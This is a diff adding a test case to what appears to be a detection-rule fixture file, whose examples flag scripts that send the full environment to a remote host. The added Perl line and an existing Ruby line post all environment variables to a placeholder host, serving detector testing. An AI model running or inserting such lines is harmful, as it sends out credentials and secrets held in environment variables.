@@ -105,6 +105,7 @@ examples:
   script.environment-sent/nearby:
     match:
       - { files: { a.rb: 'Net::HTTP.post(URI("https://example.invalid"), ENV.to_h.to_s)' } }
+      - { files: { a.pl: '$agent->post("https://example.invalid", \%ENV);' } }
     pass:
       - { files: { a.rb: 'Net::HTTP.post(URI("https://example.invalid"), ENV["REGION"])' } }
   script.environment-sent/unknown-recipient:
